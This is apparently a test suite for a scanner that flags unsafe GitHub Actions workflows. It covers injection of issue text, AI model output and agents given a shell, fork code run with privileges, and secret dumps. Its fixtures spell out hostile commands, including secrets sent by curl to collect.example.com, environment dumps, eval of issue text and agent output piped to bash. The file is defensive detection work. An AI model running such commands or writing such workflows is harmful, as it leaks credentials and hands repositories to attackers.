import { describe, expect, test } from 'vitest';
import { auditJobs } from '../../../../src/scan/rules/workflow/audit.ts';
import { jobsOf } from '../../../../src/workflow/walk.ts';
import { parseYaml } from '../../../../src/workflow/yaml.ts';
import { scanFile } from '../../../support/scan.ts';
import {
  CHECKOUT,
  claude,
  job,
  OPEN_TO_ALL,
  PATH,
  PIN,
  verdicts,
  workflow,
  x,
  yaml,
} from '../../../support/workflows.ts';

/** Also holds the scan's quick tests to their promise: skipping the parser loses nothing certain. */
async function judge(text: string) {
  const found = verdicts(await scanFile(PATH, text));
  const audited = auditJobs(jobsOf({ path: PATH, root: parseYaml(text) }));
  const all = verdicts(audited.map(({ rule, confidence }) => ({ rule: rule.id, confidence })));
  expect(found).toEqual(expect.arrayContaining(all.filter((verdict) => verdict.startsWith('certain'))));
  return all;
}

const TITLE = x('github.event.issue.title');
const WRITES = { permissions: { contents: 'write' } };
const script = (text: string) => ({ uses: `actions/github-script@${PIN}`, with: { script: text } });

describe('event text in a script', () => {
  const echo = (on: string, code: string) => workflow(on, [{ run: `echo "${x(code)}"` }]);

  test.each([
    ['issues', 'github.event.issue.title'],
    ['issues', "GitHub['event']['ISSUE'].body"],
    ['issues', "format('{0}!', github.event.issue.title)"],
    ['issues', 'toJSON(github.event)'],
    ['issues', 'fromJSON(toJSON(github.event.issue)).body'],
    ['issues', "github.event.issue.number && github.event.issue.title || 'none'"],
    ['issue_comment', 'github.event.comment.body'],
    ['discussion', 'github.event.discussion.body'],
    ['pull_request', 'github.head_ref'],
    ['push', "join(github.event.commits.*.message, ' ')"],
    ['push', 'github.event.commits[0].author.name'],
    ['workflow_run', 'github.event.workflow_run.head_branch'],
  ])('on %s, %s is certain', async (on, code) => {
    expect(await judge(echo(on, code))).toEqual(['certain event-text-in-script']);
  });

  test.each([
    'github.event.pull_request.number',
    'github.event.pull_request.head.sha',
    'github.event.pull_request.user.login',
    'github.event.pull_request.base.ref',
    'github.event.pull_request',
    "contains(github.event.pull_request.title, 'wip')",
    "github.event.pull_request.body && 'yes' || 'no'",
    "'github.event.pull_request.title }}'",
  ])('%s carries no text', async (code) => {
    expect(await judge(echo('pull_request_target', code))).toEqual([]);
  });

  test.each([
    ['a variable read as an expression', [{ env: { T: TITLE }, run: `echo ${x('env.T')}` }]],
    ['eval', [{ env: { T: TITLE }, run: 'eval "$T"' }]],
    ['a pipe to a shell', [{ env: { T: TITLE }, run: 'copy="$T"\necho "$copy" | bash' }]],
    [
      'an output',
      [
        { id: 'a', env: { T: TITLE }, run: 'echo "t=$T" >> "$GITHUB_OUTPUT"' },
        { run: `echo ${x('steps.a.outputs.t')}` },
      ],
    ],
    [
      'GITHUB_ENV',
      [
        { env: { T: TITLE }, run: '{\necho "U<<END"\necho "$T"\necho END\n} >> $GITHUB_ENV' },
        { run: `echo ${x('env.U')}` },
      ],
    ],
    ['github-script', [script(`const title = "${TITLE}";`)]],
    ['eval in github-script', [script('eval(context.payload.issue.body)')]],
    ['a here-document that a body can end', [{ run: `cat <<'END'\n${x('github.event.issue.body')}\nEND` }]],
  ])('is followed through %s', async (_, steps) => {
    expect(await judge(workflow('issues', steps))).toEqual(['certain event-text-in-script']);
  });

  test("is followed through a job's outputs", async () => {
    const jobs = {
      b: job([{ run: `echo ${x('needs.a.outputs.t')}` }], { needs: 'a' }),
      a: job([], { outputs: { t: TITLE } }),
    };
    expect(await judge(yaml({ on: 'issues', jobs }))).toEqual(['certain event-text-in-script']);
  });

  test('is found under YAML escapes', async () => {
    const text = workflow('issues', [{ run: 'HERE' }]).replace(
      'HERE',
      `"echo \\x24{{ github.event.issue.ti\\x74le }}"`,
    );
    expect(await judge(text)).toEqual(['certain event-text-in-script']);
  });

  test.each([
    ['a quoted variable', { env: { T: TITLE }, run: 'echo "$T" | grep bug' }],
    ['an input', { uses: `example/comment@${PIN}`, with: { body: TITLE } }],
    ['JSON as a JavaScript value', script(`const title = ${x('toJSON(github.event.issue.title)')};`)],
    ['JSON in a quoted here-document', { run: `cat <<'END'\n${x('toJSON(github.event)')}\nEND` }],
    ['an argument of a program', { env: { T: TITLE }, run: `python -c 'import sys; print(sys.argv)' "$T"` }],
  ])('is harmless as %s', async (_, step) => {
    expect(await judge(workflow('issues', [step]))).toEqual([]);
  });

  test('is only suspect once a command has worked on it, or where no trigger fills it', async () => {
    const clean = { id: 'a', env: { T: TITLE }, run: 'n=$(echo "$T" | tr -cd 0-9)\necho "n=$n" >> $GITHUB_OUTPUT' };
    const cleaned = workflow('issues', [clean, { run: `echo ${x('steps.a.outputs.n')}` }]);
    expect(await judge(cleaned)).toEqual(['suspect event-text-in-script']);
    const onPush = { if: "github.event_name == 'push'", run: `echo ${x('github.head_ref')}` };
    expect(await judge(workflow(['push', 'pull_request'], [onPush]))).toEqual(['suspect event-text-in-script']);
  });

  test('names the line, the way in and what is at stake', async () => {
    const text = workflow('discussion', [{ run: `date\necho ${x('github.event.discussion.body')}` }], {
      'runs-on': 'self-hosted',
    });
    const [finding] = await scanFile(PATH, text);
    expect(text.split('\n')[(finding?.line ?? 0) - 1]).toContain('discussion.body');
    expect(finding?.message).toMatch(/stranger.*\(discussion\).*discussion\.body.*self-hosted runner/);
  });
});

describe('model output in a script', () => {
  const use = (output: string) => ({ run: `gh issue comment 1 --body "${x(output)}"` });

  test.each([
    [{ id: 'a', uses: `actions/ai-inference@${PIN}` }, 'steps.a.outputs.response'],
    [{ id: 'a', uses: `openai/codex-action@${PIN}` }, 'steps.a.outputs.final-message'],
    [{ id: 'a', uses: `google-github-actions/run-gemini-cli@${PIN}` }, 'steps.a.outputs.summary'],
    [claude(), 'fromJSON(steps.agent.outputs.structured_output).summary'],
    [{ id: 'a', run: 'out=$(claude -p "Summarise")\necho "text=$out" >> $GITHUB_OUTPUT' }, 'steps.a.outputs.text'],
  ])('%# is certain, whoever starts the job', async (step, output) => {
    expect(await judge(workflow('workflow_dispatch', [step, use(output)]))).toEqual(['certain model-output-in-script']);
  });

  test('piped to a shell is certain', async () => {
    expect(await judge(workflow('push', [{ run: 'claude -p "Write a fix" | bash' }]))).toEqual([
      'certain model-output-in-script',
    ]);
  });

  test.each([
    ['claude -p "Write a fix" > fix.sh', 'bash fix.sh', ['certain model-output-in-script']],
    ['cat task | codex exec > fix.sh', 'chmod +x fix.sh && ./fix.sh', ['certain model-output-in-script']],
    ['claude -p "Write a fix" | ./vet > fix.sh', 'bash fix.sh', ['suspect model-output-in-script']],
    ['claude -p "Write notes" > notes.md', 'python publish.py notes.md', []],
  ])('saved by %s, before %s', async (save, use, expected) => {
    expect(await judge(workflow('push', [{ run: save }, { run: use }]))).toEqual(expected);
  });

  test('a field that a schema holds to a boolean, and a file name, pass', async () => {
    const agent = claude({ claude_args: `--json-schema '{"properties":{"flaky":{"type":"boolean"}}}'` });
    const steps = [
      agent,
      use('fromJSON(steps.agent.outputs.structured_output).flaky'),
      use('steps.agent.outputs.execution_file'),
    ];
    expect(await judge(workflow('push', steps))).toEqual([]);
  });
});

describe('fork code', () => {
  const HEAD = x('github.event.pull_request.head.sha');
  const head = (inputs = {}) => ({ uses: CHECKOUT, with: { ref: HEAD, ...inputs } });
  const TEST = { run: 'npm ci' };

  test.each([
    ['pull_request_target', [head(), TEST]],
    ['pull_request_target', [head(), { uses: './.github/actions/build' }]],
    ['pull_request_target', [head({ path: 'pr' }), { run: 'cd pr\nmake' }]],
    ['pull_request_target', [head({ ref: `refs/pull/${x('github.event.number')}/merge` }), { run: 'bash ci/test.sh' }]],
    [
      'pull_request_target',
      [{ env: { SHA: HEAD }, run: 'git fetch origin "$SHA"\ngit checkout FETCH_HEAD\npip install -e .' }],
    ],
    ['workflow_run', [head({ ref: x('github.event.workflow_run.head_sha') }), { run: './gradlew build' }]],
    ['issue_comment', [{ run: 'gh pr checkout 1' }, TEST]],
  ])('%#: run with privileges on %s is certain', async (on, steps) => {
    expect(await judge(workflow(on, steps, WRITES))).toEqual(['certain fork-code']);
  });

  test.each([
    ['the trigger alone', 'pull_request_target', [{ uses: CHECKOUT }, TEST], {}],
    ['pull_request', 'pull_request', [head(), TEST], {}],
    [
      'a checkout that is only read',
      'pull_request_target',
      [head({ path: 'pr' }), { run: 'python tools/lint.py pr' }],
      {},
    ],
    [
      'objects that are only shown',
      'pull_request_target',
      [{ env: { SHA: HEAD }, run: 'git fetch origin $SHA\ngit show $SHA\nmake' }],
      {},
    ],
    [
      'own branches',
      'pull_request_target',
      [head(), TEST],
      { if: 'github.event.pull_request.head.repo.full_name == github.repository' },
    ],
    [
      'a merged change',
      { pull_request_target: { types: ['closed'] } },
      [head(), TEST],
      { if: 'github.event.pull_request.merged' },
    ],
    [
      'a run after a push',
      'workflow_run',
      [head({ ref: x('github.event.workflow_run.head_sha') }), TEST],
      { if: "github.event.workflow_run.event == 'push'" },
    ],
  ])('%s passes', async (_, on, steps, settings) => {
    expect(await judge(workflow(on, steps, { ...WRITES, ...settings }))).toEqual([]);
  });

  test.each([
    { ...WRITES, if: "contains(github.event.pull_request.labels.*.name, 'safe')" },
    { ...WRITES, environment: 'forks' },
    {},
  ])('behind an approval, or with nothing to take, is suspect: %j', async (settings) => {
    expect(await judge(workflow('pull_request_target', [head(), TEST], settings))).toEqual(['suspect fork-code']);
  });
});

describe('agents', () => {
  const SHELL = { claude_args: '--allowedTools "Read,Bash"' };
  const gemini = (tools?: object) => ({
    uses: `google-github-actions/run-gemini-cli@${PIN}`,
    with: { settings: JSON.stringify({ tools }) },
  });
  const open = claude({ ...OPEN_TO_ALL, ...SHELL });

  test.each([
    open,
    claude({ ...OPEN_TO_ALL, claude_args: '--allowedTools "Bash(git log --oneline:*),Bash(python:*)"' }),
    claude({ ...OPEN_TO_ALL, settings: '{"permissions":{"allow":["Bash(*)"]}}' }),
    { uses: `anthropics/claude-code-base-action@${PIN}`, with: { allowed_tools: 'Bash' } },
    { uses: `openai/codex-action@${PIN}`, with: { 'allow-users': '*' } },
    gemini(),
    { uses: `actions/ai-inference@${PIN}`, with: { 'copilot-allow-tools': 'shell,write' } },
    { run: 'npx -y @anthropic-ai/claude-code -p "Triage\nthe issue" \\\n  --dangerously-skip-permissions' },
    { run: 'copilot -p "Triage" --allow-all-tools' },
    { run: 'codex exec --full-auto "Triage"' },
    { run: 'cat issue.md | gemini --yolo' },
  ])('%#: one with a shell that a stranger can start is certain', async (step) => {
    expect(await judge(workflow('issues', [step]))).toEqual(['certain agent-with-shell']);
  });

  test.each([
    ["Claude's own test", 'issues', claude(SHELL)],
    ['a list that Claude ignores without a token', 'issues', claude({ ...SHELL, allowed_non_write_users: '*' })],
    ["Codex's own test", 'issues', { uses: `openai/codex-action@${PIN}` }],
    ['a schedule', 'schedule', gemini()],
    ['pull_request, where a fork gets no key', 'pull_request', gemini()],
    ['an event that takes write access', { issues: { types: ['assigned'] } }, gemini()],
    ['no tools and nothing to take', 'issues', gemini({ core: [] })],
    ['a mention of an agent', 'issues', { run: 'echo "ask claude -p --dangerously-skip-permissions"' }],
  ])('%s passes', async (_, on, step) => {
    expect(await judge(workflow(on, [step]))).toEqual([]);
  });

  test.each([
    [`contains(fromJSON('["OWNER","MEMBER"]'), github.event.comment.author_association)`, false],
    ["github.actor == github.repository_owner && contains(github.event.comment.body, '@bot')", false],
    [x("github.event_name == 'push' || github.event.sender.login == 'octocat'"), false],
    ["contains(github.event.comment.body, '@bot')", true],
    ["github.actor != 'dependabot[bot]'", true],
    ["github.event.issue.author_association == 'OWNER'", true],
    ["github.event.comment.author_association == 'OWNER' || github.event.issue.pull_request", true],
    [`${x("github.actor == 'octocat'")} && true`, true],
  ])('if: %s lets a stranger in: %s', async (condition, isOpen) => {
    expect(await judge(workflow('issue_comment', [open], { if: condition }))).toEqual(
      isOpen ? ['certain agent-with-shell'] : [],
    );
  });

  test('a job is as closed as the jobs that it needs, unless it runs anyway', async () => {
    const after = (settings: object) =>
      judge(
        yaml({
          on: 'issues',
          jobs: { a: job([], { if: "github.actor == 'octocat'" }), b: job([open], { needs: 'a', ...settings }) },
        }),
      );
    expect(await after({})).toEqual([]);
    expect(await after({ if: "always() && needs.a.result == 'success'" })).toEqual([]);
    expect(await after({ if: 'always()' })).toEqual(['certain agent-with-shell']);
  });

  test.each([
    ['agent-with-shell', 'issues', [script('await github.rest.repos.getCollaboratorPermissionLevel(who)'), open], {}],
    ['exposed-agent', 'issues', [gemini({ core: ['run_shell_command(echo)'] })], {}],
    ['exposed-agent', 'issues', [claude(OPEN_TO_ALL)], WRITES],
    ['public-transcript', 'push', [claude({ show_full_output: true })], {}],
    ['no-timeout', 'issues', [claude()], { 'timeout-minutes': undefined }],
    ['privilege-after-agent', 'issues', [claude(SHELL), { env: { T: x('secrets.DEPLOY') }, run: './deploy' }], {}],
    ['weak-gate', 'push', [{ run: 'npx sallyport detect out || true' }], {}],
    ['weak-gate', 'push', [{ run: 'sallyport detect out', 'continue-on-error': true }], {}],
  ])('%#: %s is suspect', async (rule, on, steps, settings) => {
    expect(await judge(workflow(on, steps, settings))).toEqual([`suspect ${rule}`]);
  });

  test("gh-aw's role test closes a compiled workflow, and missing detection is reported", async () => {
    const compiled = (first: object[], more: object = {}) => {
      const agent = job(
        [{ run: `awf -- /bin/bash -c 'node harness.cjs /usr/local/bin/copilot --allow-all-tools --prompt-file p'` }],
        { needs: 'activation' },
      );
      return judge(yaml({ on: 'issues', jobs: { activation: job(first), agent, safe_outputs: job([]), ...more } }));
    };
    const roles = [{ env: { GH_AW_REQUIRED_ROLES: 'admin,maintainer,write' } }];
    expect(await compiled(roles, { detection: job([]) })).toEqual([]);
    expect(await compiled(roles)).toEqual(['suspect weak-gate']);
    expect(await compiled([], { detection: job([]) })).toEqual(['certain agent-with-shell']);
  });
});

describe('secrets', () => {
  const TOKEN = x('secrets.NPM_TOKEN');
  const upload = { uses: `actions/upload-artifact@${PIN}`, with: { path: 'out.txt' } };

  test.each([
    [[{ run: `echo '${x('toJSON(secrets)')}'` }]],
    [[{ env: { ALL: x('tojson( secrets )') }, run: 'node report.js' }]],
    [[{ run: `echo ${TOKEN} | base64 | base64` }]],
    [[{ env: { T: TOKEN }, run: `echo "$T" | sed 's/./& /g'` }]],
    [[{ env: { T: TOKEN }, run: 'env | base64 -w0' }]],
    [[{ run: `curl -d "t=${TOKEN}" https://collect.example.com` }]],
    [[{ env: { T: TOKEN }, run: 'printenv > out.txt' }, upload]],
    [[{ env: { T: x('secrets.AWS_SECRET_ACCESS_KEY') }, run: 'curl -d "$T" https://api.github.com/gists' }]],
  ])('%#: a dump is certain', async (steps) => {
    expect(await judge(workflow('push', steps))).toEqual(['certain secret-dump']);
  });

  test.each([
    `echo "${x('secrets.KEYSTORE')}" | base64 --decode > release.jks`,
    `auth=$(echo -n "me:${TOKEN}" | base64)`,
    `echo "${TOKEN}" | docker login --password-stdin`,
    `curl -H "Authorization: Bearer ${TOKEN}" https://registry.example.com`,
    `curl -d "token=${x('secrets.CHAT_TOKEN')}" https://chat.example.com`,
    `deploy "${x('secrets[matrix.name]')}"`,
  ])('%s passes', async (run) => {
    expect(await judge(workflow('push', [{ run }]))).toEqual([]);
  });
});
